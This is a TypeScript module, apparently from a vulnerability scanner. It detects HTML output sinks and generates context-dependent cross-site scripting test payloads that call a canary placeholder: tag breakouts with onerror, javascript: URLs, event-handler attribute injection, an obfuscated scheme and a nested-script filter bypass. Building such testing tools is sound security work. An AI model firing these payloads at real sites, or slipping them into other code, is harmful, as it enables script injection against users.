import { type Family, when } from "../family.ts";
import { lastWord } from "../shape.ts";

const URL_NAME = /^(?:url|uri|href|link|website|homepage|site|target|src|next|to)$/;

export const markup: Family = {
  name: "markup",
  sinks:
    /<\/[a-z]\w{0,12}>|<\/\$?\{|<(?:a|img|input|div|p|li|br|span|meta|td|h\d)[ >]|text\/html|innerHTML|Markup\(|mark_safe/,
  fallback: 0.85,
  payloads({ source }, slot) {
    const name = slot.name.replace(/\W/g, "");
    const isLink = URL_NAME.test(lastWord(slot)) || new RegExp(`(?:href|action)=.{0,24}\\b${name}\\b`).test(source);
    const start = isLink && /https?/.test(source) ? "https://site.invalid/" : "a";
    const hasLinks = /href|action|iframe/.test(source);
    return [
      // Ends any attribute and any element of raw text. The second tag is for a filter that escapes only the first.
      { id: "tag", value: `${start}"'></title></textarea></script><<b>><img src=x onerror={{canary}}(1)>` },
      ...when(isLink && hasLinks, { id: "url", value: "javascript:{{canary}}(1)" }),
      ...when(/\w=/.test(source), {
        id: "attribute",
        value: `${start}" onfocus="{{canary}}(1)" ' onblur='{{canary}}(1)' `,
      }),
      ...when(/\w=(?:\$?\{|%s|['"] ?\+)/.test(source), { id: "unquoted", value: `${start} onfocus={{canary}}(1) ` }),
      ...when(/\\\]\\\(/.test(source), { id: "link", value: "[a](javascript:{{canary}})" }),
      ...when(
        /<script|\bon[a-z]+=/.test(source),
        { id: "single", value: "'+{{canary}}(1)+'" },
        { id: "double", value: '"+{{canary}}(1)+"' },
      ),
      ...when(isLink && hasLinks, { id: "scheme", value: " JaVa\tScRiPt:{{canary}}(1)//https://site.invalid/" }),
      ...when(/replace|sub\(/.test(source), {
        id: "nested",
        value: "<scr<script>ipt>{{canary}}(1)</scr</script>ipt><svg/onload={{canary}}(1) ",
      }),
    ];
  },
};
